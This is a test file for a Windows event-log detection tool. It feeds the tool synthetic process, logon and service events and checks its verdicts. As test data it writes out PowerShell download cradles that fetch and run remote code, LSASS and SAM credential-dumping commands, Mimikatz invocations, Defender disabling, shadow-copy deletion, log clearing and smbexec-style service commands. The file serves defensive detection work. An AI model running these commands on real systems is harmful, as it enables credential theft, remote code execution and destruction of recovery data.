import assert from "node:assert/strict";
import { Buffer } from "node:buffer";
import * as e from "../../cases/evtx/events.ts";
import type { CaseEvent } from "../../cases/evtx/writer.ts";
import { writePrefetch } from "../../cases/windows/prefetch.ts";
import { rules } from "../../src/rules/events/rules.ts";
import { callTool, examine } from "../support/agent.ts";
import { corpus, testWith } from "../support/needs.ts";
import { at, folderOf } from "./support.ts";

const SYSTEM32 = "C:\\Windows\\System32\\";
const POWERSHELL = `${SYSTEM32}WindowsPowerShell\\v1.0\\powershell.exe`;
const WORD = "C:\\Program Files\\Microsoft Office\\root\\Office16\\WINWORD.EXE";
const DROPPED = "C:\\Users\\alice\\AppData\\Local\\Temp\\update.exe";
const CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a')";
const BLINDS = "Set-MpPreference -DisableRealtimeMonitoring:$true";
const encoded = (script: string) =>
  `powershell -NoP -Enc ${Buffer.from(script, "utf16le").toString("base64")}`;

/** A process as Security and Sysmon both record it. */
function ran(commandLine: string, more: Partial<e.Process> = {}) {
  const [name] = commandLine.split(" ");
  const image = name === "powershell" ? POWERSHELL : `${SYSTEM32}${name}.exe`;
  const process = { time: at(0), image, commandLine, ...more };
  return [e.processCreated(process), e.sysmonProcess(process)];
}

/** The findings of the rules on events, without those that other areas draw from the same logs. */
async function findingsOf(events: CaseEvent[]) {
  using folder = folderOf(events);
  const { findings, complete, unfinished } = await examine(folder.path, { rules });
  assert.ok(complete, unfinished.join());
  return findings;
}

const verdictsOf = async (events: CaseEvent[]) =>
  (await findingsOf(events)).map(({ kind, verdict }) => `${kind} ${verdict}`).sort();

const failures = (address: string, count: number) =>
  Array.from(
    { length: count },
    (_, i) => e.logonFailed({ time: at(i), user: `CORP\\u${i}`, address }),
  );
const service = (name: string, command: string) =>
  [e.serviceInstalled, e.serviceAudited].map((event) => event({ time: at(5), name, command }));
const arrival = e.loggedOn({ time: at(0), address: "10.0.0.9" });
const SMBEXEC = "%COMSPEC% /Q /c echo cd ^> \\\\127.0.0.1\\C$\\__output 2^>^&1 > %TEMP%\\x.bat";
const survey = (more: Partial<e.Process>, step = 10) =>
  ["whoami", "hostname", "ipconfig /all", "net user /domain", "nltest /dclist:"]
    .flatMap((command, i) => ran(command, { time: at(i * step), ...more }));

const CASES: [string, CaseEvent[], string[]][] = [
  ["a cradle from a document, in two logs", ran(encoded(CRADLE), { parent: WORD }), [
    "download-cradle confirmed",
    "powershell-obfuscation anomaly",
  ]],
  ["a cradle in one log", ran(`powershell -w hidden -c ${CRADLE}`).slice(1), [
    "download-cradle provisional",
  ]],
  ["an installer's one-liner", ran("powershell irm https://example.org/i.ps1 | iex"), [
    "download-cradle anomaly",
  ]],
  ["a plain download", ran("powershell Invoke-WebRequest https://example.org/a -OutFile a"), []],
  [
    "a hidden script that downloads one thing and runs another",
    ran("powershell -w hidden iwr http://example.org/a -OutFile a; iex $step"),
    ["download-cradle anomaly"],
  ],
  ["an execution policy", ran("powershell -ExecutionPolicy RemoteSigned -ep unrestricted"), []],
  ["a command in pieces", ran("powershell &('I'+'e'+'X') $env:a"), [
    "powershell-obfuscation anomaly",
  ]],
  ["a cradle in a script block", [e.scriptBlock(at(0), CRADLE)], ["download-cradle anomaly"]],
  ["a cradle in a comment", [e.scriptBlock(at(0), `# ${CRADLE}\nGet-Date`)], []],
  ["an agent's encoded command", [
    ...ran(encoded("Get-HotFix"), { parent: "C:\\Windows\\CCM\\CcmExec.exe" }),
    {
      ...e.scriptBlock(at(1), ""),
      channel: "Windows PowerShell",
      id: 400,
      data: {
        Data: `Available\nHostApplication=${encoded("Get-HotFix")}\r\n\tEngineVersion=5.1`,
      },
    },
  ], ["powershell-obfuscation explained"]],
  [
    "an agent's name in a user's folder",
    ran(encoded("Get-HotFix"), {
      parent: "C:\\Users\\alice\\CCM\\CcmExec.exe",
    }),
    ["powershell-obfuscation anomaly"],
  ],
  ["an agent's command beside someone else's", [
    ...ran(encoded("Get-HotFix"), { parent: "C:\\Windows\\CCM\\CcmExec.exe" }),
    ...ran(encoded("Get-HotFix"), { time: at(3) }),
  ], ["powershell-obfuscation anomaly", "powershell-obfuscation explained"]],
  ["a dump of LSASS", ran("procdump -ma lsass.exe out.dmp"), ["credential-dumping confirmed"]],
  ["a dump through comsvcs", ran("rundll32 comsvcs.dll, MiniDump 624 a.bin full"), [
    "credential-dumping provisional",
  ]],
  ["a dump through comsvcs that opens LSASS", [
    ...ran("rundll32 comsvcs.dll, MiniDump 624 a.bin full"),
    e.sysmon(10, at(1), {
      SourceImage: `${SYSTEM32}rundll32.exe`,
      TargetImage: `${SYSTEM32}lsass.exe`,
      CallTrace: "dbgcore.DLL+6cfb",
    }),
  ], ["credential-dumping confirmed"]],
  ["a renamed procdump", ran("p -accepteula -ma lsass o"), ["credential-dumping confirmed"]],
  ["a dump of LSASS by number", ran("procdump -ma 624 lsass.dmp"), ["credential-dumping anomaly"]],
  ["the directory copied in few letters", ran('ntdsutil "ac i ntds" i "c f C:\\a" q q'), [
    "credential-dumping anomaly",
  ]],
  ["Mimikatz in a script block", [e.scriptBlock(at(0), "Invoke-Mimikatz -DumpCreds")], [
    "credential-dumping anomaly",
  ]],
  [
    "a Mimikatz command in an editor",
    ran("subl sekurlsa::notes", { image: "C:\\Program Files\\Sublime\\subl.exe" }),
    [],
  ],
  [
    "a backup of the whole registry",
    ["SAM", "SOFTWARE", "SYSTEM"].flatMap((hive, i) =>
      ran(`reg save HKLM\\${hive} ${hive}.bak`, { time: at(i) })
    ),
    ["credential-dumping anomaly"],
  ],
  ...[
    `${SYSTEM32}OpenSSH\\sshd.exe`,
    `${SYSTEM32}wbem\\WmiPrvSE.exe`,
    "C:\\opscode\\chef\\ruby.exe",
    "C:\\Users\\alice\\AppData\\Local\\Temp\\is-4F2A.tmp\\setup.tmp",
  ]
    .map((
      parent,
    ) => [`an act given through ${parent}`, ran(encoded(BLINDS), { parent }), [
      "powershell-obfuscation provisional",
    ]]),
  ...[[`${SYSTEM32}winrshost.exe`, "provisional"], [WORD, "confirmed"]].map((
    [parent, verdict],
  ) => [`an act given through two shells of ${parent}`, [
    ...ran("cmd /c a.bat", { time: at(-9), pid: 8, parent }),
    ...ran("powershell b.ps1", {
      time: at(-5),
      pid: 12,
      parentPid: 8,
      parent: `${SYSTEM32}cmd.exe`,
    }),
    ...ran(encoded(BLINDS), { parentPid: 12, parent: POWERSHELL }),
  ], [
    ...verdict === "provisional" ? ["lateral-movement anomaly"] : [],
    `powershell-obfuscation ${verdict}`,
  ]]),
  [
    "a hidden install from the organisation's own server",
    ran("powershell -w hidden iex (irm http://packages.corp.local/i.ps1)"),
    ["download-cradle anomaly"],
  ],
  ["a cradle through an alias", ran("powershell -W 1 curl http://192.0.2.7/a|iex"), [
    "download-cradle confirmed",
  ]],
  ["a library over WebDAV", ran("regsvr32 /s \\\\files.example.org@SSL\\a\\b.dll"), [
    "download-cradle confirmed",
  ]],
  ["a library on a share", ran('rundll32 "\\\\fs1\\apps\\b.dll",Run'), ["download-cradle anomaly"]],
  ["a printer on a share, and Windows' own WebDAV client", [
    ...ran("rundll32 printui.dll,PrintUIEntry /in /n \\\\print1\\hp"),
    ...ran("rundll32 davclnt.dll,DavSetCookie example.org@SSL https://example.org/a"),
  ], []],
  ["shadow storage starved", ran("vssadmin resize shadowstorage /for=c: /on=c: /maxsize=401MB"), [
    "shadow-copy-deletion anomaly",
  ]],
  ["a script kept running as a service", [
    arrival,
    ...service("Sync", "powershell -w hidden -File C:\\Ops\\sync.ps1"),
  ], ["lateral-movement anomaly"]],
  ["failures through a gateway, at a domain controller", [
    ...failures("10.0.0.2", 9),
    ...Array.from(
      { length: 9 },
      (_, i) =>
        e.security(4768, at(-4000), {
          TargetUserName: `u${i}@corp.example`,
          IpAddress: "::ffff:10.0.0.2",
          Status: 0n,
        }),
    ),
  ], ["password-spraying explained"]],
  ["a dump of another program", ran("procdump -ma w3wp.exe out.dmp"), []],
  ["a search for Mimikatz", ran("findstr sekurlsa:: notes.txt"), []],
  [
    "the SAM saved by a script that runs as SYSTEM",
    ran("reg save HKLM\\SAM s.hiv", {
      parent: `${SYSTEM32}cmd.exe`,
      user: "NT AUTHORITY\\SYSTEM",
    }),
    ["credential-dumping provisional"],
  ],
  [
    "shadow copies deleted by a dropped program",
    ran("vssadmin Delete Shadows /All /Quiet", {
      parent: DROPPED,
    }),
    ["shadow-copy-deletion confirmed"],
  ],
  [
    "shadow copies deleted at a prompt",
    ran("vssadmin delete shadows /all", {
      parent: `${SYSTEM32}cmd.exe`,
    }),
    ["shadow-copy-deletion provisional"],
  ],
  [
    "shadow copies deleted by a backup agent",
    ran("vssadmin delete shadows /all", {
      parent: "C:\\Program Files\\Veeam\\Agent.exe",
    }),
    ["shadow-copy-deletion explained"],
  ],
  ["the oldest shadow copy deleted", ran("vssadmin delete shadows /for=C: /oldest"), []],
  ["a cleared log alone", [e.logCleared(at(0))], ["log-clearing provisional"]],
  ["two cleared logs, which are two acts", [e.logCleared(at(0)), e.logCleared(at(1), "System")], [
    "log-clearing provisional",
  ]],
  ["a cleared log and its command", [ran("wevtutil cl Security")[1], e.logCleared(at(1))], [
    "log-clearing confirmed",
  ]],
  ["a log cleared for an image", [e.logCleared(at(0)), {
    ...e.security(4608, at(9e5), {}),
    computer: "PC7",
  }], [
    "log-clearing explained",
  ]],
  [
    "a troubleshooter's own log cleared",
    [e.logCleared(at(0), "Microsoft-Windows-WLAN/Diagnostic")],
    [],
  ],
  ["a burst of discovery", survey({}), ["discovery-burst anomaly"]],
  ["the same commands over a day", survey({}, 4000), []],
  ["a spray", failures("10.0.0.66", 12), ["password-spraying provisional"]],
  ["a few mistyped passwords", failures("10.0.0.66", 4), []],
  ["failures through a gateway", [
    ...failures("10.0.0.2", 9),
    ...Array.from(
      { length: 9 },
      (_, i) => e.loggedOn({ time: at(-4000), user: `CORP\\u${i}`, address: "10.0.0.2" }),
    ),
  ], ["password-spraying explained"]],
  [
    "Kerberoasting",
    ["sql", "web", "sap", "crm"].map((ServiceName, i) =>
      e.security(4769, at(i), {
        TargetUserName: "alice",
        ServiceName,
        TicketEncryptionType: 0x17n,
        Status: 0n,
      })
    ),
    ["kerberos-misuse anomaly"],
  ],
  ["pass-the-hash", [e.loggedOn({ time: at(0), type: 9, process: "seclogo" })], [
    "ntlm-misuse anomaly",
  ]],
  ["a shell as a service after a network logon", [arrival, ...service("BTOBTO", SMBEXEC)], [
    "lateral-movement confirmed",
  ]],
  [
    "PsExec after a network logon",
    [arrival, ...service("PSEXESVC", "%SystemRoot%\\PSEXESVC.exe")],
    [
      "lateral-movement provisional",
    ],
  ],
  ["PsExec on the machine itself", service("PSEXESVC", "%SystemRoot%\\PSEXESVC.exe"), [
    "lateral-movement anomaly",
  ]],
  ["an ordinary service", [arrival, ...service("Spool", "%SystemRoot%\\System32\\spool.exe")], []],
  [
    "a desktop logon from outside",
    [e.loggedOn({ time: at(0), type: 10, address: "203.0.113.5" })],
    [
      "lateral-movement anomaly",
    ],
  ],
  ["a desktop logon from inside", [e.loggedOn({ time: at(0), type: 10, address: "10.1.1.1" })], []],
  ["an act with no time", ran("procdump -ma lsass.exe a", { time: "1601-01-01T00:00:00Z" }), [
    "credential-dumping provisional",
  ]],
  ["an act in the far future", [e.logCleared("+030000-01-01T00:00:00Z")], [
    "log-clearing provisional",
  ]],
];

for (const [name, events, expected] of CASES) {
  Deno.test(`${name} gives ${expected.join(", ") || "nothing"}`, async () => {
    assert.deepEqual(await verdictsOf(events), expected);
  });
}

Deno.test("an encoded command is decoded in its finding, and its repeats are members", async () => {
  const daily = [0, 86400, 172800].flatMap((time) => ran(encoded("Get-Date"), { time: at(time) }));
  const [finding, ...others] = await findingsOf(daily);
  assert.deepEqual(others, []);
  assert.equal(finding.details.decoded, "powershell -NoP Get-Date");
  assert.equal(finding.members.length, 6);
  assert.ok(finding.techniques.includes("T1027.010"));
});

Deno.test("prefetch corroborates a command only for that program at that time", async () => {
  const [event] = ran("reg save HKLM\\SAM s.hiv");
  for (
    const [path, run, expected] of [
      [`${SYSTEM32}reg.exe`, at(4), "confirmed"],
      [`${SYSTEM32}reg.exe`, at(400), "provisional"],
      ["C:\\Tools\\reg.exe", at(4), "provisional"],
    ]
  ) {
    const { name, bytes } = writePrefetch({ path, runs: [run] });
    using folder = folderOf([event], { [name]: bytes });
    const { findings } = await examine(folder.path, { rules });
    assert.deepEqual(findings.map(({ verdict }) => verdict), [expected]);
  }
});

Deno.test("a user's rule gives the same finding from a folder of any name", async () => {
  const rule =
    "title: t\nlogsource: {product: windows}\ndetection: {a: {EventID: 4624}, condition: a}";
  using evidence = folderOf([arrival]);
  const found = async () => {
    using own = folderOf([], { "a.yml": rule });
    return (await examine(evidence.path, { rules, inputs: { sigma: [own.path] } })).drafts;
  };
  const first = await found();
  assert.equal(first.length, 1);
  assert.deepEqual(await found(), first);
});

Deno.test("every bundled rule is supported", async () => {
  using folder = folderOf([arrival]);
  // As the user's rules, their regular expressions are compiled at once.
  const inputs = { sigma: [`${import.meta.dirname}/../../src/rules/events/sigma`] };
  const { gaps, summary } = await callTool(folder.path, "match_sigma", { rules: "user" }, {
    inputs,
  });
  assert.deepEqual(gaps, []);
  assert.ok(summary.rules > 30);
});

testWith(["corpus"], "real logs of ordinary machines raise no lead", async () => {
  for (const folder of ["win10-clean", "plaso", "omer/security.evtx"]) {
    const { leads, complete } = await examine(corpus("artifacts/evtx", folder), { rules });
    assert.deepEqual([leads.map(({ title }) => title), complete], [[], true]);
  }
});
